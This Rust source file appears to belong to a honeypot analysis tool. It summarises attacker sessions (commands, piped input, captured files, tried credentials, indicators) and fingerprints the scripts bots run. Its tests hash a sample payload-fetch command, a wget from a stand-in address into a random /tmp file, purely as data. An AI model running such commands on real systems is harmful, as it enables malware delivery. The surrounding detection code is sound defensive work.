//! Sums a session up from its files, and names the script that it ran.

use std::collections::{BTreeMap, BTreeSet};
use std::io::Read;
use std::sync::LazyLock;

use regex::bytes::Regex;
use ring::digest::{Context, SHA256};

use super::metadata;
use crate::event::{Body, Event, Text, Time, Via};
use crate::evidence::format::{Counts, EVENTS, FILES, Frame, FrameKind, RECORDING};
use crate::evidence::read::{Place, Volume};
use crate::recorder::tally::SEARCHED;
use crate::recorder::tripwires::readings;
use crate::review::Result;
use crate::review::feed::{Digest, FIELD_BYTES, Texts, clip};
use crate::review::matcher::Part;
use crate::review::request::{NamedFile, Summary};

/// The bytes that a summary keeps of each of: commands, input, files, indicators.
const ROOM: usize = 4096;
/// How far into a recording piped input is looked for.
const RECORDING_READ: u64 = 1 << 20;

/// Saves parsing the events that say nothing here, which can be most of them.
static TELLING: LazyLock<Option<Regex>> = LazyLock::new(|| {
    Regex::new(
        r"login\.|command\.started|sandbox\.refused|file\.captured|bait\.|network\.|\.request|mail\.|tool\.called",
    )
    .ok()
});

/// `None` if the metadata is gone or not yet written. `see` gets all that can be searched for, unclipped, and the
/// digest has none of it.
pub fn summarise(volume: &Volume, place: &Place, see: &mut dyn FnMut(Part)) -> Result<Option<Digest>> {
    // Asked first: a session that is sealed while it is read must not be taken for complete.
    let sealed = volume.has_seal(place)?;
    // In a bucket, a session counts only once its seal is there.
    if !sealed && volume.shelf().is_some() {
        return Ok(None);
    }
    let Some(metadata) = metadata::load(volume, place)? else { return Ok(None) };
    let mut summary = Summary {
        session: place.session.clone(),
        protocol: metadata.origin.protocol,
        src_ip: metadata.origin.src_ip,
        src_port: metadata.origin.src_port,
        username: clip(&metadata.username, FIELD_BYTES).into(),
        password: None,
        client_version: metadata.client_version.as_deref().map(|version| clip(version, FIELD_BYTES).into()),
        started: metadata.started,
        ended: metadata.ended,
        end_reason: metadata.end_reason,
        sealed,
        counts: Counts::default(),
        script: None,
        commands: Vec::new(),
        input: String::new(),
        files: Vec::new(),
        indicators: Vec::new(),
        clipped: false,
    };
    let mut script = Script::default();
    let Skimmed { first, was_refused } = read_events(volume, place, &mut summary, &mut script, see)?;
    if summary.counts.commands > 0 || was_refused {
        let input = piped_input(volume, place, metadata.pod.is_none())?;
        see(Part::Input(&input));
        script.add(&input);
        summary.input = Room::default().take(&input, &mut summary.clipped).unwrap_or_default();
    }
    let (found, mut room) = (&metadata.indicators, Room::default());
    for indicator in found.urls.iter().chain(&found.addresses).chain(&found.domains) {
        see(Part::Other(indicator));
        summary.indicators.extend(room.take(indicator, &mut summary.clipped));
    }
    summary.script = script.id();
    if sealed {
        summary.counts = metadata.counts;
    }
    let source = summary.src_ip.to_string();
    let fields = [&summary.session, &source, &summary.username].into_iter();
    fields.chain(&summary.password).chain(&summary.client_version).for_each(|text| see(Part::Other(text)));
    let honeypot = metadata.origin.sensor();
    Ok(Some(Digest { summary, honeypot, first: first.unwrap_or(metadata.started), texts: Texts::default() }))
}

#[derive(Default)]
struct Skimmed {
    /// The time of the first event.
    first: Option<Time>,
    was_refused: bool,
}

fn read_events(
    volume: &Volume,
    place: &Place,
    summary: &mut Summary,
    script: &mut Script,
    see: &mut dyn FnMut(Part),
) -> Result<Skimmed> {
    let Some(mut lines) = volume.lines(&place.file(EVENTS), 0)? else { return Ok(Skimmed::default()) };
    let mut was_refused = false;
    let (mut first, mut commands, mut files) = (None, Room::default(), Room::default());
    while let Some(line) = lines.line()? {
        if first.is_some() && TELLING.as_ref().is_some_and(|telling| !telling.is_match(line)) {
            continue;
        }
        let Ok(event) = serde_json::from_slice::<Event>(line) else { continue };
        first.get_or_insert(event.time);
        let command = match event.body {
            Body::CommandStarted { command, .. } => {
                summary.counts.commands += 1;
                Some(command.lossy().into_owned())
            }
            Body::SandboxRefused { command, .. } => {
                was_refused = true;
                command
            }
            Body::LoginAccepted(login) if summary.password.is_none() => {
                summary.password = login.password.map(|password| clip(&password.lossy(), FIELD_BYTES).into());
                None
            }
            Body::ToolCalled(call) if call.outcome != "terminal" => {
                readings(call.arguments.as_bytes())
                    .skip(1)
                    .for_each(|text| see(Part::Other(&String::from_utf8_lossy(&text))));
                Some(format!("{} {}", call.tool, call.arguments))
            }
            Body::FileCaptured(capture) => {
                summary.counts.files += 1;
                let path = capture.path.lossy();
                see(Part::File { sha256: &capture.sha256, path: &path });
                if matches!(capture.via, Via::Sftp | Via::Scp | Via::Stdin) {
                    script.upload(&capture.sha256);
                }
                if capture.via == Via::Network {
                    see(Part::Body(&|| start_of_capture(volume, &capture.sha256).unwrap_or_default()));
                }
                files.spend(capture.sha256.len());
                let path = files.take(&path, &mut summary.clipped);
                summary.files.extend(path.map(|path| NamedFile { sha256: capture.sha256, path }));
                None
            }
            Body::BaitRead { .. } => {
                summary.counts.bait_reads += 1;
                None
            }
            Body::NetworkAttempted { count, .. } | Body::NetworkAnswered { count, .. } => {
                summary.counts.network_attempts += u64::from(count);
                None
            }
            other => {
                for text in sent_texts(other) {
                    readings(text.bytes()).for_each(|text| see(Part::Other(&String::from_utf8_lossy(&text))));
                }
                None
            }
        };
        if let Some(command) = command {
            see(Part::Command(&command));
            script.add(&command);
            summary.commands.extend(commands.take(&command, &mut summary.clipped));
        }
    }
    Ok(Skimmed { first, was_refused })
}

fn start_of_capture(volume: &Volume, sha256: &str) -> Option<Vec<u8>> {
    let (file, mut start) = (volume.file(&format!("{FILES}/{sha256}")).ok()??, Vec::new());
    file.take(SEARCHED).read_to_end(&mut start).ok().map(|_| start)
}

/// The credentials and requests of a visitor's, and the values that their bait had.
pub(super) fn sent_texts(body: Body) -> Vec<Text> {
    match body {
        Body::HttpRequested(request) => vec![request.url.into(), request.headers],
        Body::McpRequest(request) => vec![request.path.into(), request.headers, request.params],
        Body::LoginAccepted(login) | Body::LoginRefused(login) => {
            [login.username].into_iter().chain(login.password).collect()
        }
        Body::ToolCalled(call) => vec![call.tool.into(), call.arguments.into()],
        Body::PrivilegeRequested { password, .. } => password.into_iter().collect(),
        Body::BaitPlaced { values, .. } => values.into_iter().map(Text::from).collect(),
        Body::BaitUsed(used) => [used.value].into_iter().chain(used.read_by).map(Text::from).collect(),
        Body::NetworkSent { data, .. } => vec![data],
        Body::MailLogin { username, password, .. } => vec![username, password],
        Body::MailSent(mail) => [vec![mail.from], mail.to].concat(),
        _ => Vec::new(),
    }
}

/// Without it, every script that is piped into `sh` would look the same. What is typed counts too where no
/// pod ran it, since it then gave no commands.
fn piped_input(volume: &Volume, place: &Place, with_typed: bool) -> Result<String> {
    let Some(mut lines) = volume.lines(&place.file(RECORDING), 0)? else { return Ok(String::new()) };
    let mut channels = BTreeMap::<u32, Vec<u8>>::new();
    while lines.offset() < RECORDING_READ
        && let Some(frame) = lines.parsed::<Frame>()?
    {
        match frame.kind {
            FrameKind::Open { columns, .. } if columns.is_none() || with_typed => {
                channels.entry(frame.channel).or_default();
            }
            FrameKind::Stdin(data) => {
                channels.entry(frame.channel).and_modify(|input| input.extend(data.bytes()));
            }
            _ => {}
        }
    }
    Ok(channels.values().filter(|input| !input.contains(&0)).map(|input| String::from_utf8_lossy(input)).collect())
}

#[derive(Default)]
struct Room {
    used: usize,
}

impl Room {
    fn spend(&mut self, bytes: usize) {
        self.used += bytes;
    }

    fn take(&mut self, text: &str, clipped: &mut bool) -> Option<String> {
        let left = ROOM.saturating_sub(self.used);
        self.spend(text.len() + 8);
        *clipped |= left == 0 || text.len() > left;
        (left > 0).then(|| clip(text, left).into())
    }
}

/// A digest of the commands in order, and of the uploads, blind to what a bot varies from visit to visit.
#[derive(Default)]
struct Script {
    digest: Option<Context>,
    uploads: BTreeSet<String>,
}

impl Script {
    fn add(&mut self, text: &str) {
        for word in text.split_whitespace() {
            let digest = self.digest.get_or_insert_with(|| Context::new(&SHA256));
            for run in word.as_bytes().chunk_by(|a, b| a.is_ascii_alphanumeric() == b.is_ascii_alphanumeric()) {
                digest.update(if varies(run) { b"0" } else { run });
            }
            digest.update(b" ");
        }
    }

    fn upload(&mut self, sha256: &str) {
        self.uploads.insert(sha256.into());
        if self.uploads.len() > 256 {
            self.uploads.pop_last();
        }
    }

    fn id(mut self) -> Option<String> {
        for upload in &self.uploads {
            self.digest.get_or_insert_with(|| Context::new(&SHA256)).update(upload.as_bytes());
        }
        Some(hex::encode(self.digest?.finish().as_ref().get(..8)?))
    }
}

/// A number, or a short token that keeps changing between digits, capitals and small letters. A long one is a payload.
fn varies(run: &[u8]) -> bool {
    let class = |byte: &u8| (byte.is_ascii_digit(), byte.is_ascii_uppercase());
    run.iter().all(u8::is_ascii_digit) || run.len() <= 32 && run.chunk_by(|a, b| class(a) == class(b)).count() >= 4
}

#[cfg(test)]
mod tests {
    use super::*;

    fn id(command: &str) -> Option<String> {
        let mut script = Script::default();
        script.add(command);
        script.id()
    }

    #[test]
    fn a_script_is_the_same_but_for_numbers_and_random_names() {
        assert_eq!(id("wget 192.0.2.1/a -O /tmp/x7Kq2mZp"), id("wget  198.51.100.77/a -O /tmp/Pw9bb3Lo\n"));
        assert_ne!(id("sha256sum a"), id("md5sum a"));
        assert_ne!(id(&format!("echo {}", "aB3".repeat(20))), id(&format!("echo {}", "cD4".repeat(20))));
        assert_eq!(id(" "), None);
    }
}
